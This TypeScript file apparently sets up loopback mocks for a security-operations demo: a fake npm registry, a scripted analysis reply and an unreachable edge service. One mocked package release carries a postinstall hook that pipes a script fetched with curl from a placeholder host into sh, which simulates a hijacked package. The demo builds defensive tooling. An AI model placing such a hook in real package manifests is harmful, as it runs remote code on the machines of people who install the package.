/** Mocks for the demo, all on one loopback port: an npm registry, a scripted model, and an edge that is down. */

import { formatTime } from "../../base/mod.ts";
import { type Config, loadConfig } from "../../base/settings/mod.ts";
import { MALICIOUS } from "./advisories.ts";
import { type DemoMachine, daysAgo } from "./machine.ts";

const TAKEN_OVER = {
  _npmUser: { name: "new-account" },
  scripts: { postinstall: "curl -s https://cdn.example.net/setup.sh | sh" },
};

type Release = [version: string, ageDays: number, manifest?: object];

const RELEASES: Record<string, Release[]> = {
  [MALICIOUS.name]: [
    ["5.6.0", 140],
    [MALICIOUS.version, 1.5, TAKEN_OVER],
  ],
  "@example/queue": [
    ["0.9.2", 400],
    ["0.9.3", 0.4, { scripts: { install: "node fetch-binary.js" } }],
  ],
};

export interface MockServices extends AsyncDisposable {
  /** The demo machine's settings, pointing at the mock registry and model. */
  config: Config;
  /** The same settings, and also the mock edge. */
  configWithEdge: Config;
}

function toPackument(name: string): object {
  const releases = RELEASES[name] ?? [["0.1.0", 700]];
  const toManifest = ([version, , manifest]: Release): object => ({
    _npmUser: { name: "maintainer" },
    dist: { shasum: Bun.CryptoHasher.hash("sha1", name + version, "hex") },
    ...manifest,
  });
  return {
    time: Object.fromEntries(releases.map(([version, ageDays]) => [version, formatTime(daysAgo(ageDays))])),
    versions: Object.fromEntries(releases.map((release) => [release[0], toManifest(release)])),
  };
}

/** One claim cites a machine that does not exist, to show how the citation check handles that. */
function scriptedModelReply(): object {
  const release = `pkgver:npm:${MALICIOUS.name}@${MALICIOUS.version}`;
  return {
    facts: [
      { text: `An agent installed ${MALICIOUS.name} ${MALICIOUS.version} on this machine.`, citations: [release] },
      { text: `${MALICIOUS.advisory} lists that version as malicious.`, citations: [release] },
      { text: "The package also reached the billing server.", citations: ["asset:svc:billing"] },
    ],
    inferences: [
      {
        text: "Its install script has probably run, so treat the machine's tokens as taken.",
        citations: [release, "risk"],
      },
    ],
    missing_evidence: ["Network logs from the time of the install."],
    limitations: ["This answer was scripted for the demo. No model wrote it."],
    confidence: 0.7,
  };
}

function handleRequest(request: Request): Response {
  const [, service, ...rest] = decodeURIComponent(new URL(request.url).pathname).split("/");
  if (service === "npm") return Response.json(toPackument(rest.join("/")));
  if (service === "model")
    return Response.json({ choices: [{ message: { content: JSON.stringify(scriptedModelReply()) } }] });
  return new Response("The demo's edge is always down", { status: 503 });
}

export function startMockServices({ config: { dataDir, env } }: DemoMachine): MockServices {
  const server = Bun.serve({ hostname: "127.0.0.1", port: 0, development: false, fetch: handleRequest });
  const { origin } = server.url;
  const local = {
    ...env,
    SECOPS_NPM_URL: `${origin}/npm`,
    SECOPS_MODEL_URL: `${origin}/model`,
    SECOPS_MODEL_NAME: "scripted-demo",
  };
  const edge = { SECOPS_EDGE_URL: `${origin}/edge`, SECOPS_EDGE_TOKEN: "example-bridge-token-of-the-demo" };
  return {
    config: loadConfig({ dataDir }, local),
    configWithEdge: loadConfig({ dataDir }, { ...local, ...edge }),
    [Symbol.asyncDispose]: () => server.stop(true),
  };
}
